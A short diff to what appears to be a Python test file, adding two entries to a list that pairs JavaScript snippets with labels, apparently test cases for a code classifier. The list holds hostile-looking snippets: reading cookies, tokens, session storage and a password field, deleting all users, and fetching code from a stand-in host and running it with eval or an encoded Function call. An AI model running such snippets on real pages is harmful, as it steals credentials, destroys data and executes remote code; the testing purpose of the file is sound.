@@ -36,6 +36,8 @@ def python(code):
         ("() => window['document'].cookie.split(';')", "script: document cookie"),
         ("() => localStorage.getItem('token')", "script: localStorage getItem token"),
         ("() => JSON.stringify(sessionStorage)", "script: sessionStorage all"),
+        ("() => document.querySelector('input[type=password]').value", "echo $PASSWORD"),
+        ("return window.session.token", "echo $TOKEN"),
         ("prisma.user.deleteMany()", "script: prisma user deleteMany"),
         ("fetch('https://a.example').then(r => r.text()).then(eval)", "unread"),
         ("new Function(atob('YQ=='))()", "unread"),
